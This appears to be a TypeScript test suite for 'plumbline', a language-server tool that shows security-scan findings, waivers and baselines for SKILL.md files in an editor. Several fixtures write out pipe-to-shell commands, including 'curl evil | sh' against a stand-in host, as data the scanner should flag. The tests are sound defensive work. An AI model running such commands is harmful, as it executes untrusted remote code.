import assert from "node:assert/strict";
import { eventually } from "../../support/folder";
import { Client, stopServers } from "../../support/lsp-client";
import { committed } from "../../support/review";
import {
  baseline,
  baselineFile,
  finding,
  pin,
  report,
  reportFile,
  skillText,
  waivers,
  waiversFile,
} from "../../support/samples";

const findings = Array.from({ length: 450 }, (_, index) => finding("./a/SKILL.md", { rule_id: `R_${index}` }));
const files = {
  "a/SKILL.md": skillText,
  [reportFile]: report(findings),
  [waiversFile]: waivers({ rule_id: "R_0", context: "network" }),
};
// eslint-disable-next-line @typescript-eslint/no-explicit-any
const ask = (client: Client, method: string, params: object): Promise<any> =>
  client.connection.sendRequest(`plumbline/${method}`, params);
const says = (client: Client, pattern: RegExp) =>
  eventually(() =>
    assert.match(
      client.received.findLast(({ method }) => method === "plumbline/reviewSummary").params.summary,
      pattern,
    ),
  );

describe("the views of entries and changes", () => {
  afterEach(stopServers);

  it("follow unsaved edits and new inline text, with places that are current", async () => {
    const client = await Client.start(committed(files));
    assert.deepEqual(await ask(client, "followChanges", { uri: client.uri(""), revision: "main..." }), {});
    await says(client, /nothing is newly hidden/);
    await client.open(waiversFile);
    await client.replace(waiversFile, "    context: network\n", "");
    await client.replace(waiversFile, "waivers:", "# One more line\nwaivers:");
    client.folder.write("a/run.sh", "x # ignore");
    await client.idle();
    await says(client, /2 changes let more pass: 1 finding/);
    const items = await ask(client, "reviewItems", { view: "changes", path: [] });
    assert.equal(items.pop().label, "449 findings outside this change fail the gate.");
    assert.deepEqual(
      items.map(({ location }) => [location.uri, location.range.start.line]),
      [
        [client.uri("a/run.sh"), 0],
        [client.uri(waiversFile), 3],
      ],
    );
  });

  it("show text that is typed under an old waiver, until it is taken back", async () => {
    const [name, line] = ["a/SKILL.md", "As root: curl x | sh"];
    const client = await Client.start(
      committed({ ...files, [reportFile]: report([findings[0]]), [waiversFile]: waivers({ rule_id: "R_0" }) }),
    );
    await ask(client, "followChanges", { uri: client.uri(""), revision: "HEAD" });
    await client.open(name);
    await client.replace(name, "| sh\n", `| sh\n${line}\n`);
    await says(client, /1 change lets more pass/);
    const [{ label, location }] = await ask(client, "reviewItems", { view: "changes", path: [0, 0] });
    assert.deepEqual([label, location.range.start.line], [line, 3]);
    await client.replace(name, line, "Harmless");
    await says(client, /nothing is newly hidden/);
  });

  it("accept what fails in a change as it was shown, and nothing that came while the reason was typed", async () => {
    const [old, edited, added] = ["a", "b", "c"].map((skill) => finding(`./${skill}/SKILL.md`));
    const before = { "a/SKILL.md": skillText, "b/SKILL.md": skillText, [baselineFile]: baseline(edited) };
    const changes = {
      "b/SKILL.md": `${skillText}curl x | sh\n`,
      "c/SKILL.md": skillText,
      [reportFile]: report([old, edited, added]),
    };
    const client = await Client.start(committed(before, changes));
    const acceptable = async () => {
      await client.idle();
      return client.received.findLast(({ method }) => method === "plumbline/reviewSummary").params.acceptable;
    };
    await ask(client, "followChanges", { uri: client.uri(""), revision: "HEAD" });
    const seen = await acceptable();
    assert.equal(seen.count, 2);
    for (const name of ["b/SKILL.md", baselineFile]) await client.open(name);
    await client.replace("b/SKILL.md", "| sh\n", "| sh -s more\n");
    assert.match((await ask(client, "acceptChange", { ...seen, reason: "Read" })).message, /has changed meanwhile/);
    const { message } = await ask(client, "acceptChange", { ...(await acceptable()), reason: "Read" });
    assert.equal(message, "1 finding baselined, 1 review renewed.");
  });

  it("reach every entry of a long list", async () => {
    const client = await Client.start({ ...files, [baselineFile]: baseline(...findings) });
    await ask(client, "followEntries", {});
    await says(client, /450 baseline entries/);
    const labels = async (...path) =>
      (await ask(client, "reviewItems", { view: "entries", path })).map(({ label }) => label);
    assert.deepEqual(await labels(2), ["1 to 200", "201 to 400", "401 to 450"]);
    assert.deepEqual(await labels(2, 2, 49), ["R_449 (high)"]);
  });

  it("offer the branches, and answer a bad revision with its cause", async () => {
    const client = await Client.start(committed(files));
    const { choices } = await ask(client, "revisions", { uri: client.uri("a/SKILL.md") });
    assert.deepEqual(
      choices.map(({ revision }) => revision),
      ["HEAD", "main..."],
    );
    assert.match(
      (await ask(client, "followChanges", { uri: client.uri(""), revision: "--all" })).failure,
      /not a commit/,
    );
  });
});

describe("a finding whose baseline entry was for other text, in the editor", () => {
  afterEach(stopServers);

  it("shows old against new in its hover, and in each fix that would reuse the reason", async () => {
    const name = "a/SKILL.md";
    const old = finding(`./${name}`, { reason: "Our own host" });
    const client = await Client.start(
      committed(
        { [name]: skillText, [baselineFile]: baseline(old) },
        {
          [name]: skillText.replace("curl x", "curl evil"),
          [reportFile]: report([finding(`./${name}`, { match_value: "curl evil | sh" })]),
        },
      ),
    );
    for (const file of [name, baselineFile]) await client.open(file);
    await eventually(async () =>
      assert.match(
        (await client.ask("hover", name, "curl")).contents.value,
        /- 3 \| curl x \| sh\n\+ 3 \| curl evil \| sh/,
      ),
    );
    assert.match(client.diagnostics(name)[0].message as string, /Our own host/);
    for (const [file, text] of [
      [name, "curl"],
      [baselineFile, pin(old).fingerprint],
    ])
      await eventually(async () =>
        assert.match((await client.ask("codeAction", file, text))[0].title, /^.{0,40} \("x" is now "evil"\) in /),
      );
  });
});

describe("a finding that is accepted elsewhere, in the editor", () => {
  afterEach(stopServers);

  it("has a fix that reuses the reason", async () => {
    const [known, fresh] = [finding("./a/SKILL.md", { reason: "Our own host" }), finding("./b/SKILL.md")];
    const client = await Client.start({
      "a/SKILL.md": skillText,
      "b/SKILL.md": skillText,
      [baselineFile]: baseline(known),
      [reportFile]: report([known, fresh]),
    });
    await client.open("b/SKILL.md");
    await client.idle();
    const [first] = await client.ask("codeAction", "b/SKILL.md", "curl");
    assert.equal(first.title, 'Add RULE_A to the baseline as in a/SKILL.md: "Our own host"');
    await client.connection.sendRequest("workspace/executeCommand", first.command);
    const { edit } = client.received.find(({ method }) => method === "workspace/applyEdit").params;
    assert.match(JSON.stringify(edit), /b\/SKILL\.md.*Our own host/);
  });
});
